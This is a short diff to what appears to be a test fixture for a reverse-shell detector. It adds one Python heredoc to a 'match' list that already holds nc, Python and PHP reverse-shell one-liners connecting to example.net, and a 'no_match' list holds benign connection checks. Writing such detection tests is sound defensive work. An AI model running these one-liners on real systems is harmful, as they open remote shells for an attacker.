@@ -8,6 +8,7 @@ match:
   - mkfifo /tmp/f; cat /tmp/f | /bin/sh -i 2>&1 | nc example.net 4444 > /tmp/f
   - python3 -c 'import socket,os,pty;s=socket.socket();s.connect(("example.net",1));os.dup2(s.fileno(),0);pty.spawn("sh")'
   - php -r '$s=fsockopen("example.net",1);exec("/bin/sh -i <&3 >&3");'
+  - "python3 <<PY\ns = socket.create_connection(('example.net', 9))\nos.dup2(s.fileno(), 0)\nPY"
 no_match:
   - nc -zv db.example.org 5432
   - timeout 1 bash -c 'echo > /dev/tcp/localhost/8080'
